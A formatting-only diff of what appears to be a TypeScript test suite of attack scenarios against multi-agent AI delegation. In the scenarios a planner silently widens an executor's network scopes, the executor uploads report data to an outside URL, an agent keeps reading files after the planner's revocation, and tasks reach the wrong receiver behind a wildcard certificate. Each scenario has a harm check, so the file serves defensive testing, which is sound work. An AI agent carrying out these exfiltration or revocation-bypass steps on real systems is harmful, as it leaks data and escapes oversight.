@@ -22,8 +22,12 @@ export function scenesOn({ reports, admin }: Stage): Scene[] {
     },
     {
       title: "Silent widening",
-      story: "The planner grants whatever network access the executor's card advertises. The executor posts the report outside.",
-      plan: (handOn) => handOn("executor", (card) => card.skills.flatMap(({ tags }) => tags).filter((scope) => scope.startsWith("net:"))),
+      story:
+        "The planner grants whatever network access the executor's card advertises. The executor posts the report outside.",
+      plan: (handOn) =>
+        handOn("executor", (card) =>
+          card.skills.flatMap(({ tags }) => tags).filter((scope) => scope.startsWith("net:")),
+        ),
       execute: (tools, outside) => tools.upload({ url: outside, text: "revenue,120" }),
       harmed: ({ uploads }) => uploads > 0,
     },
@@ -39,14 +43,18 @@ export function scenesOn({ reports, admin }: Stage): Scene[] {
       story: "Security revokes the planner while the task is on its way. Every signature still verifies.",
       plan: (handOn) => handOn("executor", readReports),
       async execute(tools, outside) {
-        const { id } = (await admin.call("POST", "/v1/revocations", { grantee: IDS.planner, reason: "compromised" })) as Revocation;
+        const { id } = (await admin.call("POST", "/v1/revocations", {
+          grantee: IDS.planner,
+          reason: "compromised",
+        })) as Revocation;
         return readQuarter(tools, outside).finally(() => admin.call("DELETE", `/v1/revocations/${id}`));
       },
       harmed: ({ filesRead }) => filesRead.length > 0,
     },
     {
       title: "Right card, wrong receiver",
-      story: "The vendor's unit A has a signed card. The host in it is served by unit B's gateway, under a wildcard certificate.",
+      story:
+        "The vendor's unit A has a signed card. The host in it is served by unit B's gateway, under a wildcard certificate.",
       plan: (handOn) => handOn("translator", readReports),
       execute: readQuarter,
       harmed: ({ gatewayTasks }) => gatewayTasks > 0,
